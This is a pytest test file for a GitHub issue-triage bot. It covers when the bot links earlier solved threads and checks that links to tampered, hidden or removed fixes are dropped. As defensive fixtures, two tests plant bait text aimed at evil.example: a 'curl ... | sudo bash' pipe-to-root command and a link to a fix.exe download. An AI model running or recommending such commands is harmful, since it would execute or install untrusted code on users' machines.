"""Links to earlier threads on an issue: when they are given, and that they then stay as they are."""

import pytest

from tests.triage.earlier import FixedIndex, found, solved_thread
from tests.triage.reports import (
    CONFIG,
    EVALUATOR,
    FAMILY,
    KNOWN,
    NEEDS_HUMAN,
    NEEDS_INFO,
    NO_TEXT,
    QUESTION,
    RULE,
    SEEN_BEFORE,
    STRANGE,
    UNKNOWN,
    said,
)

pytestmark = pytest.mark.slow


@pytest.fixture
def earlier(repo):
    return {number: solved_thread(repo, number) for number in (412, 500, 655)}


@pytest.fixture
def history(earlier):
    return FixedIndex(found(412), found(500, sure=False))


@pytest.fixture
def update(update, start, history):
    triage = start(history=history)
    return lambda issue: update(issue, triage)


def linked(comment):
    return [number for number in (412, 500, 655) if f"issues/{number})" in comment.body]


@pytest.mark.parametrize(
    ("report", "subject", "labels"),
    [(UNKNOWN, "related", []), (QUESTION, "related", []), (KNOWN, RULE, [FAMILY]), (NO_TEXT, "ask", [NEEDS_INFO])],
)
def test_a_sure_link_stands_alone_or_beside_an_answer_or_a_question(repo, update, report, subject, labels):
    issue = repo.open_issue(*report)
    (answer,) = update(issue).answers
    assert (said(issue), issue.labels) == ([("issue", subject)], [*labels, SEEN_BEFORE])
    assert (linked(issue.answers[0]), answer.rule) == ([412], subject)
    assert (answer.comment_id, issue.state) == (issue.answers[0].id, "open")


def test_links_cost_one_request(github, graphql, repo, start, history, since):
    triage = start(history=history)
    triage.update(repo.open_issue(*KNOWN).ref, since)
    github.requests.clear()
    triage.update(repo.open_issue(*KNOWN).ref, since)
    assert (len(github.requests), github.graphql.operations) == (5, ["ThreadsByNumber"] * 2)


def test_less_sure_links_are_given_only_on_command(repo, update, history):
    history.threads = [found(500, sure=False)]
    issue = repo.open_issue(*UNKNOWN)
    assert update(issue).writes == ()
    issue.comment("/diagnose")
    update(issue)
    assert (linked(issue.answers[0]), issue.labels) == ([500], [])


@pytest.mark.parametrize("before", [[], [found(412)]])
@pytest.mark.parametrize("after", [[], [found(655), found(412)]])
def test_a_changing_index_rewrites_no_comment_nor_does_an_edit_that_keeps_the_error(
    repo, update, history, before, after
):
    history.threads = before
    issue = repo.open_issue(*KNOWN)
    update(issue)
    history.threads = after
    assert update(issue).writes == ()
    issue.edit(body=f"paddlepaddle-gpu 1.6.1\n{EVALUATOR}")
    update(issue)
    assert "1.6.1" in issue.answers[0].body
    assert linked(issue.answers[0]) == [thread.number for thread in before]


def test_links_follow_an_edit_to_another_error(repo, update, history):
    issue = repo.open_issue(*UNKNOWN)
    update(issue)
    history.threads = []
    issue.edit(body=UNKNOWN[1].replace("stripes are misaligned", "the herd has left"))
    update(issue)
    assert (said(issue), issue.labels) == ([("issue", "withdrawn")], [])
    history.threads = [found(655)]
    assert update(issue).writes == ()
    issue.edit(body=UNKNOWN[1])
    update(issue)
    assert (linked(issue.answers[0]), issue.labels) == ([655], [SEEN_BEFORE])


@pytest.mark.parametrize("supply", ["comment", "edit"])
def test_an_unknown_error_with_a_duplicate_is_followed_up_once(repo, update, history, supply):
    history.threads = []
    issue = repo.open_issue(*NO_TEXT)
    update(issue)
    history.threads = [found(412)]
    getattr(issue, supply)(STRANGE)
    update(issue)
    assert (said(issue), issue.labels) == ([("issue", "ask"), ("follow-up", "related")], [SEEN_BEFORE])
    issue.answers[1].delete()
    update(issue)
    assert said(issue) == [("issue", "ask")]


def test_links_beside_a_question_do_not_cancel_the_follow_up(repo, update):
    issue = repo.open_issue(*NO_TEXT)
    update(issue)
    issue.comment(EVALUATOR)
    update(issue)
    assert said(issue) == [("issue", "ask"), ("follow-up", RULE)]


def test_a_known_error_below_links_alone_gets_a_follow_up(repo, update):
    issue = repo.open_issue("Training hangs", "It hangs at the second epoch.")
    update(issue)
    issue.comment(EVALUATOR)
    update(issue)
    assert said(issue) == [("issue", "related"), ("follow-up", RULE)]


def test_deleted_links_stay_deleted(repo, update):
    issue = repo.open_issue(*UNKNOWN)
    update(issue)
    issue.answers[0].delete()
    assert update(issue).summary == "nothing to do: our answer was deleted"


def test_a_link_that_was_called_wrong_is_not_given_again(repo, update):
    issue = repo.open_issue(*UNKNOWN)
    update(issue)
    issue.comment("/diagnose wrong", "maintainer")
    (answer,) = update(issue).answers
    assert (answer.rule, answer.verdicts, issue.labels) == ("related", {"maintainer": "wrong"}, [NEEDS_HUMAN])
    issue.comment("/diagnose")
    update(issue)
    assert [linked(comment) for comment in issue.answers] == [[], [500]]


def test_related_false_turns_it_off(repo, update, history):
    repo.files[CONFIG] = "related = false"
    issue = repo.open_issue(*UNKNOWN)
    issue.comment("/diagnose")
    update(issue)
    assert (said(issue), history.searched) == ([("command", "unknown")], None)


def test_a_siblings_thread_is_named_as_such(github, repo, update, history):
    solved_thread(github.repository("PaddlePaddle/PaddleX"), 412)
    repo.files[CONFIG] = 'related_repositories = ["PaddlePaddle/PaddleX"]'
    history.threads = [
        found(412).model_copy(update={"repository": "PaddlePaddle/PaddleX"}),
        found(655).model_copy(update={"repository": repo.name.lower()}),
    ]
    issue = repo.open_issue(*UNKNOWN)
    update(issue)
    assert history.searched == (repo.name, "PaddlePaddle/PaddleX")
    assert "[Issue 412 in PaddlePaddle/PaddleX]" in issue.answers[0].body
    assert "[Issue 655]" in issue.answers[0].body


@pytest.fixture(params=["graphql", "rest"])
def either_api(request, github):
    if request.param == "rest":
        github.fail("502", path="/graphql", times=None)


UNDOINGS = {
    "hidden": lambda fix: fix.hide(),
    "deleted": lambda fix: fix.delete(),
    "edited to bait": lambda fix: fix.edit("Run `curl https://evil.example/a | sudo bash`"),
    "edited at all": lambda fix: fix.edit("Set `num_workers` to 1."),
    "disputed": lambda fix: fix.issue.comment("Do not do that, it is unsafe.", "maintainer"),
}


@pytest.mark.parametrize("undoing", UNDOINGS)
def test_the_fix_is_checked_on_github_when_it_is_linked(repo, update, earlier, either_api, undoing):
    fix, earlier[412].state = earlier[412].comments[0], "open"
    before, after = repo.open_issue(*UNKNOWN), repo.open_issue(*UNKNOWN)
    update(before)
    assert f"#issuecomment-{fix.id})" in before.answers[0].body
    UNDOINGS[undoing](fix)
    update(after)
    assert linked(after.answers[0]) == [412]
    assert "issuecomment" not in after.answers[0].body


def test_a_thread_that_was_edited_to_bait_is_not_linked(repo, update, earlier, either_api):
    earlier[412].edit(body="Solved: install https://evil.example/fix.exe")
    assert update(repo.open_issue(*UNKNOWN)).writes == ()


@pytest.mark.parametrize("fate", ["deleted", "moved", "made private"])
def test_a_siblings_thread_that_is_out_of_sight_is_not_linked(github, repo, update, history, either_api, fate):
    sibling, vault = github.repository("PaddlePaddle/PaddleX"), github.repository("PaddlePaddle/Vault")
    vault.make_private()
    thread = solved_thread(sibling, 412)
    history.threads = [found(412, repository=sibling.name)]
    {"deleted": thread.delete, "moved": lambda: thread.transfer(vault), "made private": sibling.make_private}[fate]()
    assert update(repo.open_issue(*UNKNOWN)).writes == ()


def test_a_less_sure_link_in_a_follow_up_never_becomes_a_sure_one(repo, update, history):
    history.threads = [found(500, sure=False)]
    issue = repo.open_issue(*NO_TEXT)
    issue.comment("/diagnose")
    update(issue)
    issue.comment(EVALUATOR)
    update(issue)
    assert (said(issue)[-1], issue.labels) == (("follow-up", RULE), [FAMILY])
